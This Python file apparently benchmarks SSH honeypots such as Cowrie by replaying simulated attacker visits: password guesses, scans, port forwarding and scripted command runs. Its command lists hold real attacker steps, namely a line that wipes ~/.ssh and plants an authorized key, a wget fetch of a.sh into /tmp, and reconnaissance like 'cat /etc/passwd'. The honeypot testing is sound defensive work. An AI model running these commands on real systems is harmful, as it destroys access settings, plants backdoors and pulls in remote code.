"""Visits in the shares that one public sensor saw in 2026, and a crowd of them that arrives at random."""

import asyncio
import random
import time
from collections.abc import Awaitable, Callable
from dataclasses import dataclass, field
from typing import Any

import asyncssh
import visitor

from support import SOURCES

# A visitor who has had no result by then counts as not served.
PATIENCE = 30
REFUSAL_STATUS = 254
USERS = {"root": 56, "admin": 44}
SURVEY = [
    "grep -c name /proc/cpuinfo",
    "free -m | awk '/Mem/ {print $2, $3}'",
    "ls -lh $(which ls)",
    "which ls",
    "crontab -l",
    "w",
    "uname -m",
    "grep -m1 'model name' /proc/cpuinfo",
    "uptime",
    "uname",
    "uname -a",
    "whoami",
    "lscpu | grep Model",
    "df -h | head -n 2",
    "id",
    "nproc",
    "cat /etc/passwd",
    "hostname",
]
NEW_KEY = "cd && rm -rf .ssh && mkdir .ssh && echo 'ssh-ed25519 AAAA stand-in' >>.ssh/authorized_keys && echo done"
# Each script with its share of the visits that run commands, and a word that its first result must hold.
SCRIPTS = [
    (62, ["uname -s -v -n -r -m"], "Linux"),
    (11, [r'echo -e "\x6F\x6B"'], "ok"),
    (13, [NEW_KEY, *SURVEY], "done"),
    (9, ["uname -s; cat /proc/uptime; free -k", *SURVEY[:6]], "Linux"),
    (2, ["cd /tmp && echo fetching && wget -q -T 2 http://10.200.0.3/a.sh -O a.sh; cat a.sh"], "fetching"),
]


@dataclass
class Visit:
    """One that runs commands. Its times are in seconds."""

    arrived: float
    # From arriving until the first command's status, whatever that was.
    first: float = PATIENCE
    further: list[float] = field(default_factory=list)
    outcome: str = "lost"


@dataclass
class Crowd:
    server: visitor.Address
    chance: random.Random = field(default_factory=lambda: random.Random(14))
    visits: list[Visit] = field(default_factory=list)

    @property
    def is_cowrie(self) -> bool:
        return self.server[0] == "127.0.0.1"

    def source(self) -> dict[str, Any]:
        address = self.chance.choice(SOURCES)
        return {"local_addr": (address.replace("10.200.", "127.0.") if self.is_cowrie else address, 0)}

    def login(self) -> Any:
        """Cowrie takes 200 ms to set up any user but root, and would fall behind."""
        [user] = self.chance.choices(list(USERS), list(USERS.values()))
        return visitor.connect(self.server, "root" if self.is_cowrie else user, **self.source())

    # Each kind of visit makes its draws before it first waits, so that both servers get the same crowd.

    async def guess(self) -> None:
        try:
            async with visitor.connect(self.server, password="root", **self.source()):
                raise AssertionError("a wrong password was accepted")
        except asyncssh.PermissionDenied:
            pass

    async def scan(self) -> None:
        await asyncssh.get_server_host_key(*self.server, kex_algs=["curve25519-sha256"], config=None, **self.source())

    async def log_in(self) -> None:
        async with self.login():
            pass

    async def forward(self) -> None:
        async with self.login() as connection:
            _, writer = await connection.open_connection("web.test", 80)
            writer.write(b"GET / HTTP/1.0\r\nHost: web.test\r\n\r\n")
            await asyncio.sleep(0.5)

    async def run_script(self) -> None:
        [(_, commands, word)] = self.chance.choices(SCRIPTS, [share for share, _, _ in SCRIPTS])
        await self.run(commands, word)

    async def run_one(self) -> None:
        await self.run(["uname -a"], "Linux")

    async def run(self, commands: list[str], word: str) -> None:
        visit = Visit(time.perf_counter())
        self.visits.append(visit)
        async with self.login() as connection:
            done = await connection.run(commands[0])
            visit.first = time.perf_counter() - visit.arrived
            if word not in done.stdout:
                visit.outcome = "refused" if done.exit_status == REFUSAL_STATUS else "wrong"
                return
            for command in commands[1:]:
                began = time.perf_counter()
                await connection.run(command)
                visit.further.append(time.perf_counter() - began)
            visit.outcome = "served"

    async def mixed(self) -> None:
        kinds = {self.guess: 39, self.run_script: 24, self.scan: 14, self.forward: 12, self.log_in: 10}
        await self.chance.choices(list(kinds), list(kinds.values()))[0]()

    async def arrive(
        self, kind: Callable[[], Awaitable[None]], rate: float, seconds: float, after: float = 0
    ) -> list[Visit]:
        """Poisson arrivals for `after` and then `seconds`. Returns the command visits of the second part."""

        async def bounded() -> None:
            try:
                async with asyncio.timeout(PATIENCE):
                    await kind()
            except (TimeoutError, OSError, asyncssh.Error):
                pass

        began, due, gaps = time.perf_counter(), 0.0, random.Random(rate)
        async with asyncio.TaskGroup() as crowd:
            while (due := due + gaps.expovariate(rate)) < after + seconds:
                await asyncio.sleep(began + due - time.perf_counter())
                crowd.create_task(bounded())
        return [visit for visit in self.visits if visit.arrived >= began + after]
